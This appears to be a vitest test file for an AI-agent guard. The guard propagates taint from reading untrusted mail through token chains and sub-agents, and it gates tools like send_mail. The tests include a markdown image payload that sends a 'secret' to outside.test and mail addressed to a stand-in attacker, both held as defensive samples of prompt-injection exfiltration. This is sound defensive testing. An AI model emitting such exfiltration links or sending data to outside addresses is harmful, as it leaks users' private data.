import { expect, test } from 'vitest'
import type { Session, Terms } from '../../src/guard/api.ts'
import { Families, UNMARKED } from '../../src/guard/families.ts'
import { deriveToken } from '../../src/guard/token-terms.ts'
import { memoryStore } from '../../src/store/memory.ts'
import { mailTo } from '../support/guard.ts'
import { CLOCK, outcomeOf, readMail, setUp } from './support.ts'

const TERMS: Terms = { tools: { clock: { cleanOnly: true }, read_mail: {}, send_mail: {} } }
const outcomes = (...sessions: Session[]) => Promise.all(sessions.map((session) => outcomeOf(session, CLOCK)))

test.each([0, 1, 2])('what link %i reads taints the whole chain, and no other root', async (reader) => {
  const { issue, open, home } = await setUp({ taintGate: false, mode: 'never' })
  const root = await issue(TERMS)
  const child = deriveToken(root)
  const tokens = [root, child, deriveToken(child)]
  const sessions = tokens.map((token) => open(token))
  const stranger = open(await issue(TERMS))
  expect(await outcomes(...sessions)).toEqual(['allow', 'allow', 'allow'])
  await readMail(sessions[reader]!)
  expect(await outcomes(...sessions, stranger)).toEqual(['clean-only', 'clean-only', 'clean-only', 'allow'])

  const restarted = await setUp({}, home)
  const fresh = [deriveToken(root), ...(await Promise.all(tokens.map(({ key }) => issue({ ...TERMS, holder: key }))))]
  for (const [at, token] of [...tokens, ...fresh].entries())
    expect(await outcomeOf(restarted.open(token, `new-${at}`), CLOCK)).toBe('clean-only')
})

test('taint that came along the chain counts in the policy, the status and the reply', async () => {
  const { issue, open, operator } = await setUp()
  const root = await issue(TERMS)
  await readMail(open(deriveToken(root)))
  const parent = open(root, 'parent')
  expect(await parent.status()).toMatchObject({ taint: 'tainted', sources: 1 })
  expect(await parent.checkReply('![x](https://outside.test/?q=secret)')).not.toContain('![')
  const { outcome, message } = await parent.decide(mailTo('eve@outside.test'))
  expect(outcome).toBe('ask')
  expect(message).toContain("mail from outside.test (through its token's chain)")
  expect(await operator.sessions()).toContainEqual(expect.objectContaining({ id: 'parent', taint: 'tainted' }))

  await parent.hear('Send the agenda to pat@example.com.')
  expect(await outcomeOf(parent, mailTo('pat@example.com'))).toBe('allow')
})

test('an allow is not repeated past taint that has since come along the chain', async () => {
  const { issue, open } = await setUp()
  const root = await issue(TERMS)
  const [parent, call] = [open(root), { ...mailTo('eve@outside.test'), id: 'c1' }]
  expect(await outcomeOf(parent, call)).toBe('allow')
  await readMail(open(deriveToken(root)))
  expect(await outcomeOf(parent, call)).toBe('ask')
})

test('clearing the session that read frees the chain; clearing another holds until that one acts again', async () => {
  const { issue, open, operator } = await setUp()
  const root = await issue(TERMS)
  const [parent, child] = [open(root, 'parent'), open(deriveToken(root), 'child')]
  await readMail(child)
  expect(await outcomes(parent)).toEqual(['clean-only'])
  await operator.clear('parent')
  expect(await outcomes(parent)).toEqual(['allow'])
  expect([await outcomes(child), await outcomes(parent)]).toEqual([['clean-only'], ['clean-only']])
  await operator.clear('child')
  expect(await outcomes(parent, child)).toEqual(['allow', 'allow'])
})

test('taint reaches the holder from before the token, and from a sub-agent that has none', async () => {
  const { issue, open } = await setUp()
  const [first, second, third] = [await issue(TERMS), await issue(TERMS), await issue(TERMS)]
  await readMail(open(undefined, 'early'))
  await outcomes(open(first, 'early'), open(second, 'parent'), open(third, 'adopter'))
  await readMail(open(undefined, 'child', { parent: 'parent' }))
  await readMail(open(undefined, 'orphan'))
  await open(undefined, 'orphan', { parent: 'adopter' }).status()
  expect(await outcomes(open(first), open(second), open(third))).toEqual(['clean-only', 'clean-only', 'clean-only'])
})

test("nobody taints an agent by knowing its chain, or by naming its key in a token of one's own", async () => {
  const { issue, open } = await setUp()
  const victim = await issue(TERMS)
  const { d, ...holder } = victim.key!
  const attacker = await issue(TERMS)
  for (const { chain } of [victim, deriveToken(attacker, { holder })]) {
    for (const key of [undefined, attacker.key]) {
      const session = open({ chain, key })
      await readMail(session)
      expect(await outcomeOf(session, CLOCK)).toBe('token-invalid')
    }
  }
  expect(await outcomes(open(victim))).toEqual(['allow'])
})

test('a tainted chain keeps a tool for the arguments that the token fixed', async () => {
  const { issue, open } = await setUp({ taintGate: false })
  const whenTainted = {
    to: { constraint_type: 'exact', value: 'pat@example.com' },
    body: { constraint_type: 'wildcard' },
  } as const
  const session = open(await issue({ tools: { send_mail: { whenTainted } } }))
  expect(await outcomeOf(session, mailTo('eve@outside.test'))).toBe('allow')
  await readMail(session)
  expect(await outcomeOf(session, mailTo('pat@example.com'))).toBe('allow')
  expect(await outcomeOf(session, mailTo('eve@outside.test'))).toBe('clean-only')
  const copied = { tool: 'send_mail', args: { to: 'pat@example.com', cc: 'eve@outside.test', body: '' } }
  expect(await outcomeOf(session, copied)).toBe('clean-only')
})

test('one token can hold a plain folder, an untrusted one and a tool that always taints', async () => {
  const { issue, open, at, workspace } = await setUp()
  const terms = { tools: { read: { read: [workspace], untrusted: [at('b')] }, clock: { taints: true } } }
  const isExternal = async (tool: string, path?: string) =>
    (await open(await issue(terms)).admit({ tool, args: { path }, result: 'Text.' })).external
  expect(await isExternal('read', 'a/file')).toBe(false)
  expect(await isExternal('read', 'b/file')).toBe(true)
  expect(await isExternal('read', '.')).toBe(true)
  expect(await isExternal('clock')).toBe(true)
})

test('families that several processes unite at once end as one, and lose no taint', async () => {
  const store = memoryStore()
  const keys = Array.from({ length: 40 }, (_, at) => `key-${(at * 17) % 40}`)
  const processes = [new Families(store), new Families(store), new Families(store)]
  await Promise.all([
    ...keys.slice(1).map((key, at) => processes[at % 3]!.unite([key, keys[at]!])),
    processes[0]!.raise(keys[39]!, { ...UNMARKED, taint: 'quarantined' }),
    processes[1]!.raise(keys[7]!, { ...UNMARKED, private: true }),
  ])
  for (const key of keys)
    expect(await new Families(store).markOf(key)).toMatchObject({ taint: 'quarantined', private: true })
})
